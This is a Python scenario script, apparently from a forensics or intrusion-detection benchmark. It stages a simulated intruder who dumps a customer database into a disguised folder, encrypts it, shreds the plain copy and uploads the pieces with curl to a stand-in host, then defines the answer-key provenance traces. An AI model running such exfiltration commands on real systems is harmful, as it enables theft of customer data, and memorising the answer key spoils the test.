"""An intruder dumps a database, packs and encrypts the dump, and comes back later to send it away in pieces."""

from bench.stories.guest.logins import ANY_HOST_CHORES, CHORE_FILES, SSHD, Login
from bench.stories.guest.machine import sh
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

DATABASE, FOLDER = "/var/lib/shop/customers.db", "/var/tmp/.font-unix"
DUMP, SEALED = f"{FOLDER}/c.gz", f"{FOLDER}/c.bin"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    table = "create table customers as select value, hex(randomblob(9)) from generate_series(1, 200)"
    sh(f"mkdir /var/lib/shop; sqlite3 {DATABASE} '{table}'; chown -R dba /var/lib/shop")
    address, drop = stage.address(), stage.world.name("files", stage.address())

    with stage.recording("web1"):
        site.await_visits(60, 120)
        site.calm_down()
        with Login(address, "dba@web1") as first:
            first.do_chores(stage.random, ANY_HOST_CHORES, 2)
            first.type(f"mkdir {FOLDER}; cd {FOLDER}; sqlite3 -readonly {DATABASE} .dump | gzip >c.gz")
            first.type("openssl enc -aes-128-cbc -md sha256 -k not-a-real-password -in c.gz -out c.bin 2>/dev/null")
            first.type("shred -u c.gz")
        site.await_visits(30, 60)
        site.calm_down()
        with Login(address, "dba@web1") as second:
            second.type(f"cd {FOLDER}; split -n 2 c.bin part")
            second.type("for piece in part*; do curl -s -T $piece http://files.example/; done")
        stage.world.await_requests(drop, 2)

    roles = {
        "first login": first.shell.connection,
        "first shell": first.shell.process,
        "database": file(DATABASE),
        "sqlite3": process("sqlite3"),
        "gzip": process("gzip", "gzip"),
        "dump": file(DUMP),
        "openssl": process("openssl"),
        "sealed": file(SEALED),
        "second login": second.shell.connection,
        "second shell": second.shell.process,
        "split": process("split"),
        "piece": file(f"{FOLDER}/partaa"),
        "other piece": file(f"{FOLDER}/partab"),
        "curl": process("curl", "* partaa *"),
        "drop": connection(drop),
    }
    steps = [
        Step("first login", "first shell", SSHD),
        Step("second login", "second shell", SSHD),
        *chain("first shell", "sqlite3", "gzip", "dump", "openssl", "sealed", "split", "piece", "curl", "drop"),
        *(Step("second shell", command) for command in ("split", "curl")),
    ]
    logins = ("first login", "second login")
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*steps, Step("database", "sqlite3")], entry=logins, fallback="curl"),
            Trace("forward", f"ip:{address}", [*steps, Step("split", "other piece")], cleans_up=True),
        ],
        leftovers=("sealed", "piece", "other piece"),
        by_products=(*CHORE_FILES, FOLDER, DUMP),
    )
